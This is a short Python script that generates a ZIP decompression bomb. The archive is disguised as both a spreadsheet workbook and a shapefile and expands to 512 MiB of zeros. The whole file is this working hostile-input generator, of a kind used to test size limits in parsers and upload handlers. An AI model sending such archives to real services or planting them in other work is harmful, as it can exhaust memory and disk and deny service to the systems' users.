"""A small archive that passes for a workbook and for a shapefile, and unpacks to half a gibibyte.

As a program, it writes that to the file that its argument names.
"""

import io
import sys
from pathlib import Path
from zipfile import ZIP_DEFLATED, ZipFile


def bomb() -> bytes:
    packed = io.BytesIO()
    with ZipFile(packed, "w", ZIP_DEFLATED, compresslevel=1) as archive:
        archive.writestr("[Content_Types].xml", "<Types/>")
        with archive.open("coast.shp", "w") as part:
            for _ in range(512):
                part.write(bytes(1 << 20))
    return packed.getvalue()


if __name__ == "__main__":
    Path(sys.argv[1]).write_bytes(bomb())
